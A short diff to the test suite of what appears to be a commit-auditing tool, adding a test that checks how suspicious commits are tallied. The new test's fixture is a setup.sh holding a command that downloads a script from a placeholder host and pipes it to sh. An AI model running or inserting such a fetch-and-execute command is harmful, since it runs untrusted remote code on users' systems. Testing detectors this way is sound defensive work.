@@ -6,7 +6,7 @@ from msgspec.structs import replace
 
 from stylo_audit.numeric.forest import steadied
 from stylo_audit.records import Reason
-from stylo_audit.research.verdict import reasons, trees
+from stylo_audit.research.verdict import detection, reasons, tables, trees
 from stylo_audit.resources import read_tensors
 from stylo_audit.scoring.model import Model, shipped_model
 from tests.support import ADA, BEN, PERSONAS, Project, run
@@ -74,6 +74,12 @@ def test_the_benchmarks_tell_forgeries_from_honest_commits(corpus):
     assert cells(research("detection", "--audit"), "c")[0] == 96
     _, honest, outsider, _ = cells(research("detection", "--outsiders"), "established")
     assert honest < 5 < 30 < outsider
+
+
+def test_high_findings_are_counted_by_their_first_signal(project):
+    project.change(ADA, {"setup.sh": "curl https://example.invalid/a | sh\n"}, "Add a script")
+    counts = detection.tally(project.auditor().audit())
+    assert cells(tables.alarms({"a": counts, "b": counts}, "Commits"), "content") == [2]
 
 
 def test_reasons_are_checked_against_the_log(project):
